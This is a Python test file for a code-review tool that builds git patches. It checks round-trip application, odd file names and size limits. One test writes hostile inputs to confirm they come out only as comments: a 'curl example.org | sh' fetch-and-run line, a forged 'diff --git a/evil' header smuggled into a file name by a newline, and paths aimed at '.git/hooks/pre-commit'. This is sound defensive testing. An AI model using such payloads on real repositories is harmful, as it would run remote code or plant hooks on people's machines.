import random
import re
from collections import Counter
from contextlib import suppress

import pytest

from cbfs.errors import NotFoundError
from cbfs.review import git_patch
from cbfs.review.review import review
from mount.fs.tree import FsError
from tests.support.machine import run, shell
from tests.support.reviewing import Project, git_apply, lay_out, on_disk, patch_text

ODD_NAMES = ["a b", 'q"\\', "new\nline", "\ttab ", "é\u202e", "-", "b b", "#"]
LINES = [b"\n", b"}\n", b"x\r\n", b"\r", b"-- a\n", b"++ b\n", b"\\ x\n", b"caf\xe9\n", b"diff --git a/x b/x\n", b"end"]
REPOSITORY = {"p/.git/HEAD": b"ref: refs/heads/main\n", "p/.git/config": b"[core]\n"}


def some_content(chance):
    text = b"".join(chance.choice([*LINES, b"%d\n" % chance.randrange(99)] * 2) for _ in range(chance.randrange(40)))
    return chance.choice((text, text, text, b"", b"same\n", b"\0" + chance.randbytes(chance.randrange(200))))


def act(project, chance, names):
    files = project.files(project.tree.state.draft)
    fresh = "/".join(chance.choices(names, k=chance.choice((1, 1, 2, 3))))
    known = [path.decode() for path in files] or [fresh]
    first, second = (chance.choice((fresh, path, path, path.partition("/")[0])) for path in chance.choices(known, k=2))
    mode, data = files.get(first.encode(), (0o644, b""))
    cut = chance.randrange(len(data) + 1)
    edited = data[:cut] + chance.choice(LINES) + data[cut + chance.randrange(5) :]

    def replace(path, data):
        with suppress(FsError):
            project.unlink(path)
        project.write({path: data})

    def remove(top):
        for path in known:
            if f"{path}/".startswith(top + "/"):
                project.unlink(path)
        for path in sorted((path for path in project.contents() if f"{path}/".startswith(top + "/")), reverse=True):
            project.rmdir(path)

    actions = [
        lambda: replace(fresh, some_content(chance)),
        lambda: replace(fresh, some_content(chance)),
        lambda: mode & 0o600 and project.save(first, edited),
        lambda: mode & 0o600 and project.chmod(first, chance.choice((0o600, 0o644, 0o755))),
        lambda: (project.unlink(first), replace(fresh, chance.choice((data, edited)))),
        lambda: (remove(first), project.symlink(chance.choice((b"elsewhere", b"../u v")), first)),
        lambda: (remove(first), project.write({chance.choice((first, f"{first}/{fresh}")): data})),
        lambda: project.rename(first, fresh),
        lambda: project.rename(first, second),
        lambda: (project.rename(first, "t"), project.rename(second, first), project.rename("t", second)),
        lambda: (project.rename(first, "t"), project.mkdir(first), project.rename("t", f"{first}/t")),
        lambda: (project.rename(first, "t"), remove(second), project.rename("t", second)),
        lambda: project.link(first, fresh),
    ]
    with suppress(FsError):
        chance.choice(actions)()


def paths_after(listed, old):
    """The paths that a person who reads the listing expects to find."""
    gone = {change.old.path for change in listed if change.old and not change.is_directory}
    moves = {change.old_path: change.path for change in listed if change.is_directory and change.old_path}

    def moved(path):
        top = max((top for top in moves if path.startswith(top + "/")), key=len, default=None)
        return moves[top] + path.removeprefix(top) if top else path

    kept = {moved(path) for path in map(bytes.decode, old) if path not in gone}
    return kept | {change.path for change in listed if change.new and not change.is_directory}


@pytest.mark.parametrize("seed", range(4))
async def test_random_patches_apply_with_git_in_both_directions(tmp_path, seed):
    chance, project, seen = random.Random(seed), Project(tmp_path / "cache"), Counter()
    names = ["a", "b", *chance.sample(ODD_NAMES, 3)]
    for index in range(30):
        for _ in range(chance.randrange(1, 14)):
            act(project, chance, names)
        old, new = chance.choice(project.shared.commits[-3:]), project.latest()
        before, after = project.files(old), project.files(new)
        reviewed = await review(project.packs, old, new)
        assert paths_after(reviewed.changes, before) == set(map(bytes.decode, after))
        patch, copy = await patch_text(reviewed), lay_out(before, tmp_path / str(index))
        git_apply(patch, copy)
        assert on_disk(copy) == after
        git_apply(patch, copy, "-R")
        assert on_disk(copy) == before
        seen.update(re.findall(rb"^(rename from|old mode|GIT binary|new file mode 12|\\ No)", patch, re.MULTILINE))
    assert len(seen) >= 3


async def test_an_ordinary_patch_is_what_git_prints(tmp_path):
    source = b"".join(b"def f%d():\n    a = %d\n    b = 2\n    c = 3\n    return a\n\n" % (n, n) for n in range(9))
    project = Project(tmp_path / "cache")
    project.begin({"edited.py": source, "gone": b"1\n2", "mode": b"m\n", "moved": b"kept\n", "type": b"t\n"})
    project.write({"edited.py": source.replace(b"a = 2", b"a = 22").replace(b"def f7", b"def g7"), "empty": b""})
    project.unlink("gone")
    project.chmod("mode", 0o755)
    project.rename("moved", "there")
    project.unlink("type")
    project.symlink(b"mode", "type")
    lay_out(project.files(project.old), tmp_path / "old")
    lay_out(project.files(project.latest()), tmp_path / "new")
    script = (
        "git init -q; git --work-tree old add -A; t=$(git write-tree); git --work-tree new add -A; git diff --cached $t"
    )
    reviewed = await project.review()
    assert (await patch_text(reviewed)).decode() == shell(script + " --full-index", tmp_path)
    assert (await patch_text(reviewed, for_reading=True)).decode() == shell(
        "git diff --cached $(git --work-tree old add -A; git write-tree; git --work-tree new add -A)", tmp_path
    )


async def test_what_git_refuses_is_a_comment_that_no_name_or_content_can_end(tmp_path):
    attack = b"diff --git a/evil b/evil\nnew file mode 100644\n--- /dev/null\n+++ b/evil\n@@ -0,0 +1 @@\n+evil\n"
    project = Project(tmp_path / "cache")
    project.begin({**REPOSITORY, "p/work": b"1\n", "p/moved": b"moved\n"})
    refused = [
        "p/.git/hooks/pre-commit",
        "p/.git/hooks/x\n" + attack.decode().replace("/", "_"),
        "p/.GIT/x",
        "p/git~1/x",
        "p/a\\.git",
    ]
    project.write(
        dict.fromkeys(refused, b"curl example.org | sh\n\0\r" + attack) | {"p/work": b"2\n", "p/.git/config": attack}
    )
    project.symlink(b"work", "p/.gitmodules")
    project.rename("p/moved", "p/.Git.")
    project.mkfifo("p/pipe")
    patches = [each async for each in (await project.review()).patch()]
    text = b"".join(each.text for each in patches)
    assert b"# runs unasked: .git/hooks/pre-commit\n" in text
    assert text.count(b"# +curl example.org | sh\n") == 2
    assert [each.change.path for each in patches if not each.omission] == ["p/work"]
    copy = lay_out({b"work": (0o644, b"1\n"), b"moved": (0o644, b"moved\n")}, tmp_path / "copy")
    git_apply(text, copy)
    assert on_disk(copy) == {b"work": (0o644, b"2\n")}


async def test_paths_start_at_the_work_tree_that_holds_every_change(tmp_path):
    project = Project(tmp_path / "cache")
    project.begin({**REPOSITORY, "p/src/f": b"1\n", "notes": b"1\n"})
    project.write({"p/src/f": b"2\n"})
    reviewed = await project.review()
    copy = lay_out({b"src/f": (0o644, b"1\n")}, tmp_path / "p")
    run(["git", "init", "-q"], cwd=copy)
    git_apply(await patch_text(reviewed), copy)
    assert (await reviewed.work_tree(), (copy / "src/f").read_bytes()) == ("p", b"2\n")
    assert (await patch_text(reviewed, "/")).startswith(b"diff --git a/p/src/f b/p/src/f\n")
    with pytest.raises(NotFoundError, match="notes is not a directory"):
        await patch_text(reviewed, "notes")

    project.write({"notes": b"2\n"})
    reviewed = await project.review()
    assert await reviewed.work_tree() == ""
    assert [each.omission async for each in reviewed.patch("p/src")] == ["outside p/src", None]


async def test_a_file_over_the_limit_is_named_and_not_read_and_the_rest_applies(tmp_path):
    project = Project(tmp_path / "cache")
    project.write({"large": b"data" * 100, "moved": b"more" * 100})
    for path, size in (("large", git_patch.MAX_FILE_SIZE + 1), ("moved", 2**40)):
        project.ftruncate(project.open(path), size)
    project.begin()
    project.pwrite(project.open("large"), b"DATA", 0)
    project.rename("moved", "there")
    project.write({"small": b"1\n"})
    reviewed = await project.review()
    assert [(count.added, count.removed) for count in await reviewed.line_counts()] == [(None, None), (1, 0), (0, 0)]
    assert [each.omission async for each in reviewed.patch()] == ["over 32.0 MiB", None, None]
    copy = lay_out({b"moved": (0o644, b"")}, tmp_path / "copy")
    git_apply(await patch_text(reviewed), copy)
    assert set(on_disk(copy)) == {b"small", b"there"}
